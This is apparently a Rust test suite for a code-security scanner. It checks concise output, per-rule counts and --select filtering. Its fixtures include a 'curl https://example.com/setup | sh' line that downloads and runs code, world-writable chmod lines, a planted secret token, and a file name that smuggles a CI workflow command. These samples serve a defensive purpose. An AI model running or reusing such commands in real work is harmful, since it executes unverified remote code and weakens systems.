//! Getting an overview of many findings: the concise format, counts by rule and `--select`.

use serde_json::json;

use crate::support::{Project, leak, token};

const DOWNLOAD: &str = "curl https://example.com/setup | sh\n";

fn project() -> Project {
    let project = Project::repository();
    project.write("a.sh", format!("{DOWNLOAD}chmod 777 out\n  chmod 777 log\n")).write("conf/.env", leak(1));
    project
}

#[test]
fn the_concise_format_has_a_line_for_each_finding() {
    let shown = project().run(&["scan", "--format", "concise"]).exits(1).stdout;
    let starts: Vec<&str> = shown.lines().map_while(|line| Some(line.split_once("] ")?.0)).collect();
    let expected = [
        "a.sh:1:34: error[exec/remote-code",
        "a.sh:2:1: warning[exec/world-writable",
        "a.sh:3:3: warning[exec/world-writable",
        "conf/.env:2:3: error[secret/provider-token",
    ];
    assert_eq!(starts, expected);
    assert!(shown.contains("\n\nBlocked: 2 errors, 2 warnings.") && !shown.contains(&token(1)), "{shown}");
}

#[cfg(unix)]
#[test]
fn a_name_cannot_start_a_workflow_command_or_a_line() {
    let project = Project::new();
    project.write(" ::stop-commands::x\n.sh", DOWNLOAD);
    assert!(project.run(&["scan", "--format", "concise"]).stdout.starts_with("./ ::stop-commands::x\\n.sh:1:"));
}

#[test]
fn statistics_count_by_rule_with_the_most_severe_first() {
    let project = project();
    let shown = project.run(&["scan", "--statistics"]).exits(1).stdout;
    let rows: Vec<Vec<&str>> = shown.lines().take(3).map(|line| line.split_whitespace().take(3).collect()).collect();
    let expected = [
        ["1", "error", "exec/remote-code"],
        ["1", "error", "secret/provider-token"],
        ["2", "warning", "exec/world-writable"],
    ];
    assert_eq!(rows, expected);
    assert!(!shown.contains("a.sh"), "{shown}");

    let report = project.stage().run(&["scan", "--staged", "--statistics", "--format", "json"]).json();
    assert_eq!(
        [&report["statistics"][2]["rule"], &report["statistics"][2]["count"]],
        [&json!("exec/world-writable"), &json!(2)]
    );
    project.scan(&["--statistics"]).exits(2).says("--statistics needs");
}

#[test]
fn only_a_long_report_ends_with_counts() {
    let project = project();
    assert!(!project.run(&["scan"]).stdout.contains("  warning  "));
    project.write("b.sh", "chmod 777 data\n".repeat(8)).run(&["scan"]).says("10 warning exec/world-writable");
}

#[test]
fn select_takes_ids_and_families_and_decides_the_status() {
    let project = project();
    project.scan(&["--select", "secret"]).exits(1).finds(&["error secret conf/.env:2"]);
    project.scan(&["--select", "secret/*,exec/remote-code"]).finds(&["error secret conf/.env:2", "error exec a.sh:1"]);
    project.run(&["scan", "--select", "exec/world-writable"]).exits(0).says("Not shown: 2 of other rules.");
    project.run(&["scan", "--select", "exec/remote-cod"]).exits(2).says("Did you mean `exec/remote-code`?");
    project.run(&["scan", "--select", ""]).exits(2);
}

#[test]
fn only_a_likely_slip_gets_a_suggestion() {
    let project = Project::new();
    for (written, meant) in [
        ("secrets", "secret"),
        ("slq", "sql"),
        ("exce/*", "exec"),
        ("exce/remote-code", "exec/remote-code"),
        ("exec/shell-injeciton", "exec/shell-injection"),
        ("exec/traversal", "path/traversal"),
        ("shell-injection", "exec/shell-injection"),
    ] {
        project.run(&["scan", "--select", written]).exits(2).says(&format!("Did you mean `{meant}`?"));
    }
    for written in ["nope", "exec/nope", "secret/banana"] {
        project.run(&["scan", "--select", written]).exits(2).says("`lychgate rules list` shows them all.");
    }
    project.write("a.sh", "ls # ALLOW exec/nope -- why\n".replace("ALLOW", "lychgate: allow"));
    let shown = project.run(&["scan", "--show", "note"]).says("There is no rule `exec/nope`.").stdout;
    assert!(!shown.contains("Did you mean"), "{shown}");
}

#[test]
fn select_says_how_to_see_the_notes_of_its_own_rules() {
    let project = Project::new();
    project.write("a.sh", "ls # ALLOW exec/* -- why\n".replace("ALLOW", "lychgate: allow"));
    project.run(&["scan", "--select", "gate/idle-waiver"]).exits(0).says("Not shown: 1 note.").says("`--show note`");
    project.scan(&["--select", "gate/idle-waiver", "--show", "note"]).finds(&["note gate/idle-waiver a.sh:1"]);
    let shown = project.run(&["scan", "--select", "exec"]).says("Not shown: 1 of other rules.").stdout;
    assert!(!shown.contains("note"), "{shown}");
}

#[test]
fn select_is_refused_for_the_history_unless_it_has_a_rule_of_literals() {
    let project = project();
    project.commit();
    for names in ["exec", "secret/logged", "gate/*,sql"] {
        project.run(&["scan", "--history", "--select", names]).exits(2).says("only for secret literals");
    }
    for names in ["secret", "secret/*", "exec,secret/provider-token"] {
        project.scan(&["--history", "--select", names]).exits(1).finds(&["error secret conf/.env:2"]);
    }
}

#[test]
fn select_does_not_hide_code_that_was_not_read() {
    let project = Project::new();
    project.write("a.py", "# coding: utf-7\n").run(&["scan", "--select", "deser"]).says("gate/unchecked");
}

#[test]
fn select_is_refused_wherever_a_change_is_judged() {
    let project = project();
    project.commit();
    for command in ["scan --staged", "scan --since HEAD", "scan --range HEAD..HEAD", "scan --patch -"]
        .into_iter()
        .chain(["approve", "hook pre-commit", "hook pre-push", "hook files", "hook github"])
    {
        let arguments: Vec<&str> = command.split(' ').chain(["--select", "secret"]).collect();
        project.run(&arguments).exits(2).says("--select");
    }
}
